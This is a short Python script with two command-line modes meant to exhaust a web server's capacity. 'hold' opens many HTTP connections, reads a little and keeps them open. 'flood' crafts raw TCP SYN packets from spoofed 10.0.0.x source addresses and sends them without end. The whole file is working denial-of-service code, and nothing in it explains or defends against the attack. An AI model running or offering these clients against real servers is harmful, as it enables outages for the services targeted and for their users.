"""Clients that only take up a server's room: `hold SERVER OWN COUNT PATH` and `flood SERVER`."""

import contextlib
import itertools
import signal
import socket
import struct
import sys

_BIND_ADDRESS_NO_PORT = 24


def hold(server, own, count, path):
    """Each connection asks for the path, reads a little, and stays."""
    ends = []
    for _ in range(int(count)):
        ends.append(end := socket.socket())
        end.setsockopt(socket.SOL_SOCKET, socket.SO_RCVBUF, 4096)
        end.setsockopt(socket.IPPROTO_IP, _BIND_ADDRESS_NO_PORT, 1)
        end.bind((own, 0))
        with contextlib.suppress(ConnectionError):
            end.connect((server, 80))
            end.sendall(f"GET {path} HTTP/1.1\r\nHost: a\r\n\r\n".encode())
            end.recv(999)
    print("holding", flush=True)
    signal.pause()


def flood(server):
    """SYNs from 10.0.0.100 and up, where nobody answers."""
    out = socket.socket(socket.AF_INET, socket.SOCK_RAW, socket.IPPROTO_RAW)
    for number in itertools.count():
        ends = bytes([10, 0, 0, 100 + number % 100]) + socket.inet_aton(server)
        tcp = struct.pack("!HHIIBBH", 1024 + number // 100 % 60000, 80, number, 0, 80, 2, 999)
        tcp += struct.pack("!HH", -(sum(struct.unpack("!12H", ends + tcp)) + 26) % 0xFFFF, 0)
        out.sendto(struct.pack("!B7xBBH", 0x45, 64, 6, 0) + ends + tcp, (server, 0))


if __name__ == "__main__":
    {"hold": hold, "flood": flood}[sys.argv[1]](*sys.argv[2:])
